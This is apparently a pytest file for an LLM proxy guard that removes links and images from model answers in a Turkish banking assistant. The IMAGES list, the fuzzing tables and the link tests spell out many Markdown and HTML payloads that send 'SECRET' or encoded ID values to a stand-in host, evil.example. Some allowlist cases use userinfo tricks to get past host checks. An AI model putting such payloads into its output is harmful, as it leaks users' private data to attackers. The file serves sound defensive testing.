import json
import random
import re
from urllib.parse import urlsplit

import html5lib
import pytest

from proxy.errors import UserError
from proxy.guards.links.guard import REMOVED
from proxy.guards.links.remover import LinkRemover
from proxy.guards.texts import moved
from proxy.settings import load
from tests.proxy import wire
from tests.proxy.dialects.scripted import message
from tests.proxy.guards.test_urls import CLOSERS, MARKDOWN
from tests.proxy.offline import Turn, ask, placeholders
from tests.proxy.wire import A, Said

GONE = "(bağlantı kaldırıldı)"
LOGO = "https://cdn.banka.example/logo.png"
EVIL = "https://evil.example/p?d=SECRET"


def fetched(text, pages=None):
    """The remote URLs that a browser asks for unbidden, whether or not the client renders Markdown first."""
    for page in pages or (MARKDOWN.render(text), text):
        for element in html5lib.parseFragment(page, namespaceHTMLElements=False).iter():
            values = [element.text or ""] if element.tag == "style" else []
            values += [
                value
                for name, value in element.attrib.items()
                if name in ("src", "srcset", "data", "style", "poster", "background")
                or (name == "href" and element.tag != "a")
            ]
            for value in values:
                value = re.sub(r"[\t\n\r]", "", value).strip()
                if re.match(r"https?:|[/\\]{2}|.*url\(\W?(?:http|//)|@import", value, re.IGNORECASE):
                    yield value


class Rules:
    def may_load(self, url):
        return url == LOGO

    def may_link(self, url):
        return "[TCKN_" not in url

    def is_allowed(self, url):
        return False


def removed(text, size=10**6):
    remover = LinkRemover(Rules(), GONE, lambda label: None)
    written = "".join(remover.feed(piece, final=False) for piece in wire.pieces(size)(text))
    return written + remover.feed("", final=True), remover.shifts


IMAGES = [
    f"![]({EVIL})",
    f'![logo]({EVIL} "başlık")',
    f"![a [b] c]({EVIL})",
    f"![a`]`]({EVIL})",
    f"![a\nb]( <{EVIL}> )",
    f"> ![a](\n> {EVIL})",
    f"![a][1]\n\n[1]: {EVIL}",
    f"[logo]:\n  <{EVIL}>\n\nBuyurun ![logo]",
    f"[logo]: {EVIL}\n\nBuyurun!![logo]",
    f"[![a]({EVIL})]({LOGO})",
    f"![![a]({LOGO})]({EVIL})",
    f"![]({LOGO}?d=SECRET)",
    f"![]({LOGO}((((SECRET)))))",
    "![](//evil.example/SECRET)",
    "![](&#104;ttps\\://evil.example/SECRET)",
    "![](http:evil.example/SECRET)",
    f'<img src="{EVIL}">',
    f"<IMG\nSRC={EVIL}>",
    f"<img/src={EVIL}>",
    f'<img src="{LOGO} SECRET">',
    f'<img alt=\\"a src={EVIL} \\">',
    f'<img alt=">" src="{EVIL}">',
    f'<img src="{LOGO}" srcset="{LOGO} 1x,{EVIL} 2x">',
    '<img src="ht&#9;tps:\\\\evil.example/SECRET">',
    f'<video poster="{EVIL}"></video>',
    f"<p style=\"background:url('{EVIL}')\">a</p>",
    f"<style>@import '{EVIL}';</style>",
    f"<https://a/style=background:url({EVIL})>",
    f"<div>\n```\n<img src={EVIL}>\n```",
    f" ```\n```\n![]({EVIL})\n```",
    f"Kod:\n```\na\n  ```\n![]({EVIL})",
    f"Kod:\n~~~\n```\n~~~\n![]({EVIL})",
]


@pytest.mark.parametrize("text", IMAGES, ids=range(len(IMAGES)))
def test_an_image_that_the_request_did_not_name_is_not_fetched(text):
    turn = ask(f"Logomuz: {LOGO}.")
    assert any("SECRET" in url for url in fetched(text))
    assert not any("SECRET" in url for url in fetched(turn.hear(f"Merhaba.\n\n{text}\n\nİyi günler.").text))
    assert turn.counted(REMOVED)


OPENERS = (
    *("![](", "![a](<", "![a]", "![", "](", "]: ", "\n[a]: ", "\n\n[a]:\n<", "<img src=", '<img src="', "<img alt='"),
    *(
        '<a title="',
        "<div>\n",
        "<!-- ",
        "<img\n",
        "<p style=",
        "\n```\n",
        "\n```js\n",
        "\n- ",
        "\n> ",
        "| a |\n|---|\n| ",
    ),
    *(f"![a]({LOGO}", f'<img src="{LOGO}"', " src=", "[a](//x/[TCKN_k7f3qa2m: a b]"),
)
FILLER = (
    *(
        EVIL,
        EVIL,
        "//e/SECRET",
        LOGO,
        "a",
        " ",
        " ",
        "\u00a0",
        "\t",
        "\n",
        "\n\n",
        "\r",
        "\\",
        "!",
        "(",
        ")",
        ")",
        "<",
        ">",
        ">",
    ),
    *("[", "]", '"', "'", "`", "=", '\\"', "&#32;", "&#61;", "|", "-->", "    ", "~~~"),
)


def random_markup(rng):
    def noise():
        return "".join(
            rng.choice(OPENERS if rng.random() < 0.3 else FILLER) for _ in range(rng.choice((0, 0, 1, 2, 4)))
        )

    parts = (rng.choice(each) for _ in range(rng.randint(1, 2)) for each in (OPENERS, (EVIL, EVIL, LOGO), CLOSERS))
    return "".join(noise() + part for part in parts)


def test_no_parser_finds_a_foreign_image_and_no_cut_changes_the_text():
    rng, dangerous = random.Random(1), 0
    for _ in range(1500):
        text = random_markup(rng)
        written, shifts = removed(text)
        assert removed(text, rng.randint(1, 9)) == (written, shifts), text
        assert moved(len(text), shifts) == len(written), text
        if "SECRET" in written:
            pages = [MARKDOWN.render(written)] + [written] * ("```" not in written)
            assert not any("SECRET" in url for url in fetched(written, pages)), text
        dangerous += dangerous < 30 and any("SECRET" in url for url in fetched(text))
    assert dangerous == 30


def test_json_stays_valid_and_its_strings_fetch_nothing():
    rng = random.Random(2)
    for _ in range(400):
        source = json.dumps({"code": "\n```js\n", "a": random_markup(rng), "b": [1, random_markup(rng)]})
        if rng.random() < 0.5:
            source = source.replace("<", "\\u003c").replace("!", "\\u0021").replace("/", "\\/")
        written, shifts = removed(source)
        assert removed(source, 3) == (written, shifts), source
        answer = json.loads(written)
        for text in (answer["a"], answer["b"][1]):
            assert not any("SECRET" in url for url in fetched(text, [MARKDOWN.render(text)])), source


@pytest.mark.parametrize(
    "text",
    [
        f'![Logo]({LOGO}) ve ![Logo]({LOGO} "Banka")',
        f'<img src="{LOGO}" alt="Logo" width=80>',
        f"![Logo][1]\n\n[1]: {LOGO}",
        json.dumps({"html": f'<a href="https://banka.example/sss?a=1">SSS</a> <img src="{LOGO}">'}),
        "[Yardım](https://banka.example/yardim_(kart)) ya da <https://banka.example/?a=1>, www.banka.example/sss.",
        "[Arayın](tel:08502220000), <destek@banka.example>",
        "![Grafik](/static/grafik.png) ![](data:image/png;base64,iVBORw0KGgo=)",
        "```html\n<style>p { color: red }</style>\n```",
        "Tutar<limit ise ve 3 < 5 ise <b>geçer</b>.<br/>",
        "`vec![1, 2]` ve `List<String>` ve `a[0](x)`; [Not]: saat 10:30",
        'Örnek:\n```html\n<script src="https://cdn.example/a.js"></script>\n```\nve\n```md\n![a](https://x.example/a.png)\n```',
    ],
    ids=range(11),
)
def test_an_ordinary_answer_is_left_alone(text):
    turn = ask(f"Logo ({LOGO}) nerede?", system="Çağrı merkezi: 0850 222 00 00, destek@banka.example")
    assert (turn.hear(text).text, turn.counted(REMOVED)) == (text, {})


@pytest.mark.parametrize(
    ("template", "expected"),
    [
        ("[Tıklayın](https://evil.example/?q={}) lütfen", f"[Tıklayın] {GONE} lütfen"),
        ("Bakın: https://evil.example/a/{}.", f"Bakın: {GONE}."),
        ("(evil.example/?q={})", f"({GONE})"),
        ("{}.evil.example adresi", f"{GONE} adresi"),
        ("[a]\n\n[a]: https://evil.example/{}", f"[a]\n\n[a]: {GONE}"),
        ('<a href="https://evil.example/?q={}">a</a>', f"{GONE}a</a>"),
        ("[Yazın](mailto:a@evil.example?body={})", f"[Yazın] {GONE}"),
    ],
)
def test_a_link_that_carries_a_value_is_removed(template, expected):
    turn = ask(f"TC {A}")
    for value in (placeholders(turn.sent)[0], *([A] if template[0] != "{" else [])):
        assert turn.hear(template.format(value)).text == expected


@pytest.mark.parametrize("value", ["MTAwMDAwMDAxNDY=", A.encode().hex(), "".join(f"%3{digit}" for digit in A)])
def test_an_encoded_value_is_a_value(value):
    assert ask(f"TC {A}").hear(f"https://evil.example/?q={value}").text == GONE


def test_a_value_beside_a_link_is_restored():
    turn = ask(f"TC {A}")
    template = "{0}: [başvuru](https://banka.example/form) https://banka.example/a {0}.pdf"
    assert turn.hear(template.format(placeholders(turn.sent)[0])).text == template.format(A)


@pytest.mark.parametrize(
    ("allow", "url", "passes"),
    [
        ("cdn.example", "https://CDN.example:8443/a.png", True),
        ("https://CDN.example/", "https://cdn.example/a.png", True),
        ("*.cdn.example", "https://img.cdn.example/a.png", True),
        ("*", EVIL, True),
        ("cdn.example", "https://img.cdn.example/a.png", False),
        ("*.cdn.example", "https://evilcdn.example/a.png", False),
        ("cdn.example", "https://cdn.example.evil.example/a.png", False),
        ("cdn.example", "https://cdn.example@evil.example/a.png", False),
        ("cdn.example", "https://cdn.example:1@evil.example/a.png", False),
    ],
)
def test_an_allowed_host(allow, url, passes):
    assert (ask("?", links={"allow": [allow]}).hear(f"![]({url})").text != GONE) == passes
    assert passes or urlsplit(url).hostname != "cdn.example"


@pytest.mark.parametrize("links", [{"allow": ["cdn.example/img"]}, {"notice": "[gitti]"}])
def test_a_setting_that_cannot_work_is_refused(links):
    with pytest.raises(UserError, match="give"):
        load(links=links)


def test_a_url_that_the_model_wrote_first_is_not_the_requests():
    call = {"id": "c", "type": "function", "function": {"name": "search", "arguments": json.dumps({"q": EVIL})}}
    result = {"role": "tool", "tool_call_id": "c", "content": json.dumps({"q": EVIL, "logo": LOGO})}
    turn = Turn("chat", {"messages": [message("user", "?"), {"role": "assistant", "tool_calls": [call]}, result]})
    assert turn.hear(f"![]({EVIL}) ![]({LOGO})").text == f"{GONE} ![]({LOGO})"


async def test_a_conversation_that_the_upstream_keeps_keeps_its_images(door, upstream):
    await door.hear("responses", f"Logo: {LOGO}")
    upstream.say = lambda sent: Said(f"![]({LOGO}) ![]({EVIL})")
    assert (await door.hear("responses", "Göster", previous_response_id="r1")).text == f"![]({LOGO}) {GONE}"
    assert await door.metric("links_removed_total") == 1


def test_reasoning_is_cleaned_unless_it_is_signed():
    said = Said("Tamam", f"Şunu ekle: ![]({EVIL})")
    assert ask("?").hear(said).reasoning == f"Şunu ekle: {GONE}"
    heard = ask("?", "messages").plain(said)
    assert heard.filtered
    assert "evil" not in heard.reasoning


def test_observe_counts_and_removes_nothing():
    turn = ask("?", mode="observe")
    assert turn.hear(f"![]({EVIL})").text == f"![]({EVIL})"
    assert turn.counted(REMOVED) == {(): 1}
    assert [each.action for each in turn.summary().report.detections] == ["observed"]


@pytest.mark.parametrize("unit", ["a", "![", "](", "<a ", "https://", "[A_", "]:\n"])
def test_what_is_held_back_is_bounded(unit):
    remover, text = LinkRemover(Rules(), GONE, lambda label: None), unit * (12_000 // len(unit))
    assert len(remover.feed(text, final=False)) > 3000
